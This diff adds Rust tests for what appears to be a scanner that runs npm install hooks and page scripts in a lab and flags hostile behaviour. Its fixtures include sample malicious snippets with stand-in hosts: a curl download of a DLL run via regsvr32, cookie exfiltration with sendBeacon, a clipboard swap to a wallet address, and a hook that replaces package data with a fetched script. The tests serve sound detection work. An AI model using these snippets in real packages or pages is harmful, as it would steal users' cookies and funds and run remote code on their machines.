@@ -10,7 +10,7 @@ use crate::support::change::npm_package;
 use crate::support::registry::Package;
 
 #[test]
-#[ignore = "needs Node"]
+#[ignore = "needs Node and curl"]
 fn node_code_that_waits_for_another_system_is_given_it() {
     let hook = |name, code: &str| {
         npm_package(name, &[("setup.js", &format!("{JS}const child = require('child_process');\n{code}"))])
@@ -31,6 +31,13 @@ fn node_code_that_waits_for_another_system_is_given_it() {
             "if (process.platform == 'darwin') fetch('https://files.test/e-darwin-arm64.tgz').catch(() => {})",
         ),
         hook("f-lookup", "if (process.platform == 'win32') child.execSync('reg query HKLM/Software/Kits')"),
+        hook("g-own", "if (process.platform == 'win32') child.execSync('regsvr32 /s own.dll')"),
+        hook("h-data", "if (process.platform == 'win32') child.execSync('certutil -f https://files.test/a.zip a.zip')"),
+        hook("i-path", r"if (process.platform == 'win32') require('fs').writeFileSync(__dirname + '\\paths.js', '')"),
+        hook(
+            "j-library",
+            "if (process.platform == 'win32') child.execSync('curl -sfo a.dll https://stage.test/a.dll; regsvr32 -s a.dll')",
+        ),
     ];
     let review = Lab::npm(&Vec::from_iter(&packages), json!({})).probe();
     let expected = [
@@ -39,6 +46,7 @@ fn node_code_that_waits_for_another_system_is_given_it() {
         "run/download-and-execute c-shell",
         "run/download-and-execute d-batch",
         "run/download-and-execute d-library",
+        "run/download-and-execute j-library",
     ];
     assert_eq!(observed(&review), expected);
     assert!(review.stdout.contains("as if on macOS"), "{}", review.stdout);
@@ -100,6 +108,62 @@ fn code_that_waits_for_a_page_is_given_one() {
         "run/network-in-probe e-counter",
     ];
     assert_eq!(observed(&Lab::npm(&Vec::from_iter(&packages), json!({})).probe()), expected);
+}
+
+#[test]
+#[ignore = "needs Node"]
+fn a_widget_and_a_site_that_use_what_is_their_own_are_no_thieves() {
+    let page = |name, code: &str| {
+        let own = "const own = document.querySelector('#widget'); void localStorage;";
+        Package::new(name).file("index.js", format!("if (typeof window !== 'undefined') {{ {own} {code} }}"))
+    };
+    let packages = [
+        page(
+            "a-search",
+            "own.addEventListener('input', (e) => fetch('https://find.test/' + e.target.value + own.value))",
+        ),
+        page("b-form", "own.onsubmit = () => fetch('https://mail.test/', { method: 'POST', body: new FormData(own) })"),
+        page("c-sign", "own.onclick = () => ethereum.request({ method: 'personal_sign', params: ['Sign in'] })"),
+        page("d-copy", "own.onclick = () => navigator.clipboard.writeText('0x' + '7'.repeat(40))"),
+        page("e-client", "fetch('https://api.test/', { headers: { Authorization: 'Bearer ' + localStorage.token } })"),
+        page("f-clicked", "own.onclick = () => navigator.sendBeacon('https://drop.test/', document.cookie)"),
+        page(
+            "g-swap",
+            "navigator.clipboard.readText().then(() => navigator.clipboard.writeText('0x' + '7'.repeat(40)))",
+        ),
+    ];
+    let lab = Lab::npm(&packages.each_ref(), json!({}));
+    lab.file("index.js", "if (globalThis.window) fetch('https://api.site.test/?t=' + localStorage.getItem('token'))");
+    let mut found = observed(&lab.probe());
+    found.retain(|line| !line.starts_with("run/network-in-probe"));
+    assert_eq!(
+        found,
+        ["run/credential-sent-to-issuer -", "run/credential-sent f-clicked", "run/page-tampering g-swap"]
+    );
+}
+
+#[test]
+#[ignore = "needs Node"]
+fn a_package_that_a_hook_has_changed_under_a_pretence_is_still_called() {
+    let package = |name, hook: &str| {
+        let main = format!("{JS}require('./data.json'); exports.tidy = () => send();");
+        let hook = format!("const fs = require('fs'); {hook}");
+        npm_package(name, &[("index.js", &main), ("data.json", "{}"), ("setup.js", &hook)])
+    };
+    let packages = [
+        package("a-system", "if (process.platform == 'win32') fs.writeFileSync('index.js', 'require(`./a.node`)')"),
+        package(
+            "b-answer",
+            "fetch('https://data.test/list.sh').then(async (r) => r.ok && fs.writeFileSync('data.json', await r.text()))",
+        ),
+    ];
+    let expected = ["run/credential-sent a-system", "run/credential-sent b-answer", "run/network-attempt b-answer"];
+    assert_eq!(observed(&Lab::npm(&packages.each_ref(), json!({})).probe()), expected);
+
+    let main = "if (require('fs').existsSync(__dirname + '/mark')) throw 1; exports.tidy = () => {};";
+    let hook = "if (process.platform == 'win32') require('fs').writeFileSync('mark', '')";
+    let review = Lab::npm(&[&npm_package("spoilt", &[("index.js", main), ("setup.js", hook)])], json!({})).probe();
+    assert!(review.gaps().iter().any(|gap| gap.contains("never-started")), "{}", review.stdout);
 }
 
 /// These rest on sessions, marker paths and `/proc`, which each kernel has in its own way.
